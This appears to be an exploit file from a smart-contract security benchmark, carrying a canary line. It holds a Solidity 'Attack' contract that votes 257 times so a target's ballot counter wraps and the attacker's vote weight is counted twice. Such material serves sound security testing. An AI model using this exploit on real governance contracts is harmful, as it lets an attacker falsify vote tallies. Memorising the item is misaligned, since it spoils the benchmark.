// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Voting {
    function vote(uint256 proposal) external;
}

// Changes its mind until its ballot's number wraps to 0. The next vote counts its weight a second time.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        for (uint256 i = 0; i < 257; i++) Voting(target).vote(i % 2);
    }
}
